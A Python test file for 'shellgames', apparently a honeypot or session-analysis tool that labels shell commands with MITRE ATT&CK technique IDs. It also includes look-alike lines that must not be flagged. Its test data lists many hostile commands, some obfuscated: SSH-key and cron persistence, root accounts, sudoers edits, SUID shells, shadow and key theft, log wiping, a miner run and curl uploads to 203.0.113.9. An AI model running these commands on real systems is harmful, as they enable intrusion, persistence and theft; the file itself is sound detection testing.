"""Techniques, from the events that real lines cause in a session."""

import pytest

from shellgames import events
from shellgames.analysis.index import updating
from shellgames.errors import OperatorError
from shellgames.session import effects
from tests.support.catch import json_lines, listed, run, write_visit
from tests.support.shell import open_shell

KEY = "ssh-ed25519 AAAAC3NzaC1lZDI1NTE5AAAAIOMqqnkVzrm0SdG6UOoqKLsabgH5C9okWi0dh2l9GKJl x"
POOL = "-o stratum+tcp://pool.example:3333 -u WALLET"
MINER = "cp /bin/true /tmp/x; echo 1 >> /tmp/x; sed -i s/GLIBC/GLIBD/ /tmp/x"
LINES = {
    f"echo '{KEY}' >> ~/.ssh/authorized_keys": "T1098.004",
    f"d=.s; echo '{KEY}' > k; mv k ~/${{d}}sh/auth'orized_'keys": "T1098.004",
    "echo '* * * * * /tmp/x' | crontab -": "T1053.003",
    "echo ZWNobyB4ID4gL2V0Yy9jcm9uLmQveA== | base64 -d | sh": "T1053.003 T1140",
    "printf '[Service]\\nExecStart=/bin/true\\n' > /etc/systemd/system/u.service": "T1543.002",
    "echo /tmp/x >> /etc/rc.local": "T1037.004",
    "echo /tmp/x | tee -a ~/.bashrc": "T1546.004",
    "echo /tmp/x.so > /etc/ld.so.preload": "T1574.006",
    "useradd -m -s /bin/bash eve": "T1136.001",
    "echo 'eve:x:0:0::/root:/bin/bash' >> /etc/passwd": "T1136.001",
    "echo root:new | chpasswd": "T1098",
    "usermod -aG sudo www-data": "T1098 T1098.007",
    "userdel games": "T1531",
    "echo 'eve ALL=(ALL) NOPASSWD:ALL' > /etc/sudoers.d/e": "T1548.003",
    "cp /bin/bash /tmp/b; chmod u+s /tmp/b": "T1548.001",
    "cat /etc/sha*w": "T1003.008",
    "ln -s /etc/shadow s; while read l; do :; done < s": "T1003.008",
    "cp /home/deploy/.ssh/id_ed25519 /tmp/k": "T1552.004",
    "grep DB_ /var/www/shop/.env": "T1552.001",
    "cat /home/deploy/.bash_history": "T1552.003",
    "u=una; ${u}me -a": "T1082",
    "busybox uname -m": "T1082",
    "grep -c processor /proc/cpuinfo": "T1082",
    "w''hoami": "T1033",
    "cut -d: -f1 /etc/passwd": "T1087.001",
    "ps aux | head -1": "T1057",
    "ip a": "T1016",
    "ss -tlnp": "T1049",
    "find / -maxdepth 1 -name x": "T1083",
    "w=wget; $w -q http://203.0.113.9/x": "T1105",
    "history -c": "T1070.003",
    "ln -sf /dev/null ~/.bash_history": "T1070.003",
    "unset HISTFILE": "T1562.003",
    "HISTSIZE=0": "T1562.003",
    ": > /var/log/auth.log": "T1070.002",
    "touch f; touch -r /bin/ls f": "T1070.006",
    "touch f; chattr +i f": "T1222.002",
    "iptables -P INPUT DROP": "T1562.004",
    "systemctl stop rsyslog": "T1562.001",
    "echo true > /tmp/r; chmod +x /tmp/r; /tmp/r\nrm /tmp/r": "T1070.004",
    f"{MINER}; /tmp/x {POOL}": "T1204.002 T1496",
    "(sleep 0.01; uname) & wait": "T1082",
    "mkdir n; echo k > n/authorized_keys; rm -r ~/.ssh; mv n ~/.ssh": "T1098.004",
    "useradd -m eve; echo /tmp/x >> /root/.profile": "T1136.001 T1546.004",
    "cd /tmp; echo : > i; sh i; rm i": "T1070.004",
    "cp /bin/true /tmp/kswapd0; /tmp/kswapd0 -o pool.example:80 -u W": "T1036.005 T1496",
    "echo x >> /var/log/syslog; : > /var/log/syslog; echo x >> /var/log/syslog": "T1070.002",
    "curl -T /etc/hostname 203.0.113.9": "T1048",
    "sed -i '$a eve ALL=(ALL) ALL' /etc/sudoers": "T1548.003",
    "curl ifconfig.me": "T1016",
    "systemctl mask rsyslog": "T1562.001",
    "mkdir ~/.configrc": "T1564.001",
    # Look-alikes
    "touch ~/.bashrc /etc/crontab; echo x >> /var/log/syslog; history -a": "",
    "systemctl enable nginx; groupadd web": "",
    "timeout 0.01 base64 -d < <(sleep 9)": "",
    "echo 'cat /etc/shadow; crontab -e; wget http://203.0.113.9/x; history -c'": "",
    "echo authorized_keys useradd xmrig stratum+tcp://pool.example:3333 > notes": "",
    "false && useradd eve # uname -a": "",
    "ls -l /etc/shadow /etc/cron.d ~/.ssh; which wget ps; stat /etc/rc.local": "",
    "uname --help; ps --version; type crontab": "",
    "crontab -l; history; cat /etc/crontab": "",
    "touch /tmp/authorized_keys /tmp/shadow; cat /tmp/shadow; rm /tmp/shadow": "",
    "apt-get install -y screen": "",
    "cd /tmp; exit": "",
}
REFUSED = [
    "cat /etc/shadow",
    "/usr/sbin/useradd eve",
    "echo x >> /etc/rc.local",
    "chmod u+s /bin/ls",
]


async def test_a_technique_is_found_however_it_is_disguised_and_not_when_it_is_mentioned(tmp_path):
    sessions = [("root", line) for line in LINES] + [("deploy", line) for line in REFUSED]
    for number, (user, line) in enumerate(sessions):
        shell = await open_shell(user)
        await shell.run(line)
        if not shell.terminal.exit:
            await shell.run("exit")
        await shell.close()
        write_visit(tmp_path, f"s{number}", *shell.events, at=number * 100)
    found = [" ".join(each["techniques"]) for each in listed(tmp_path)]
    expected = [*LINES.values(), *[""] * len(REFUSED)]
    assert [
        (line, ours, right)
        for (_, line), ours, right in zip(sessions, found, expected, strict=True)
        if ours != right
    ] == []


async def test_a_program_that_is_still_running_has_not_succeeded(tmp_path, monkeypatch):
    monkeypatch.setattr(effects, "BACKGROUND_S", 0)
    shell = await open_shell()
    await shell.run("base64 -d")
    await shell.until(lambda: any(each.running for each in shell.logged(events.CommandEffects)))
    await shell.interrupt()
    await shell.close()
    write_visit(tmp_path, "a1", *shell.events)
    assert listed(tmp_path)[0]["techniques"] == []
    assert shell.logged(events.CommandEffects)[-1].failed == ["base64 -d"]


RULE = """
[[technique]]
id = "t1657"
name = "Financial Theft"
tactic = "Impact"
read = '/wallet\\.dat$'
"""


@pytest.fixture
def robbed(tmp_path):
    write_visit(tmp_path, "a1", "x", events.CommandEffects(["uname"], [], ["/opt/wallet.dat"]))
    write_visit(tmp_path, "a2", "x", events.StateChanged({"/etc/cron.d/x": "written"}), at=9)
    (tmp_path / "rules").mkdir()
    return tmp_path


def test_an_operators_rule_applies_to_what_is_already_indexed(robbed):
    assert listed(robbed)[0]["techniques"] == ["T1082"]
    (robbed / "rules/Own.TOML").write_bytes(b"\xef\xbb\xbf" + RULE.replace("\n", "\r\n").encode())
    assert listed(robbed)[0]["techniques"] == ["T1082", "T1657"]
    assert "T1657     Financial Theft (impact)" in run("show", "a1", "--data-dir", robbed)


@pytest.mark.parametrize(
    ("old", "new", "cause"),
    [
        ("read", "reads", "technique 1: .*`reads`"),
        ("$'", "('", "regular expression"),
        ("t1657", "x", "no ATT&CK id"),
    ],
)
def test_a_mistake_in_a_rule_is_named(robbed, old, new, cause):
    (robbed / "rules/own.toml").write_text(RULE.replace(old, new))
    with pytest.raises(OperatorError, match=f"own.toml.*{cause}"):
        listed(robbed)


def test_a_mistake_in_a_rule_does_not_cost_the_index(robbed, monkeypatch):
    before = listed(robbed)
    (robbed / "rules/own.toml").write_text(RULE.replace("$'", "('"))
    with pytest.raises(OperatorError):
        listed(robbed)
    (robbed / "rules/own.toml").unlink()
    monkeypatch.delattr(updating, "parse_entry")
    assert listed(robbed) == before


def test_techniques_are_a_filter_and_a_navigator_layer(robbed):
    assert [each["session"] for each in listed(robbed, "--technique", "t1053")] == ["a2"]
    [layer] = json_lines(run("export", "navigator", "--data-dir", robbed).replace("\n", ""))
    scores = {each["techniqueID"]: each.get("score") for each in layer["techniques"]}
    assert scores == {"T1082": 1, "T1053.003": 1, "T1053": None}
